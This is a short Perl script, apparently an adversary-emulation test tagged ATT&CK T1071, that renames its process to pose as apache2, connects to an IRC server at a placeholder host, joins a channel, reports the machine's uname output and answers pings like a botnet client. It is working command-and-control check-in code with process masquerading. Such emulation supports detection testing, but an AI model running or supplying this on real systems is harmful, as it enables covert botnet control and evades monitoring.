#!/usr/bin/perl
# T1071 a bot with a false process name joins a channel.
use strict;
use warnings;
use IO::Socket::INET;
exit 2 unless -d "/usr/lib/startup";
$0 = "/usr/sbin/apache2 -k start";
alarm 6;
my $s = IO::Socket::INET->new("irc.herd.example:6667") or exit 1;
print $s "NICK lx$$\r\nUSER lx 0 * :lx\r\nJOIN #herd toy\r\n";
print $s "PRIVMSG #herd :ready " . `uname -sm` . "\r\n";
while (my $line = <$s>) { print $s "PONG $1\r\n" if $line =~ /^PING (\S+)/ }
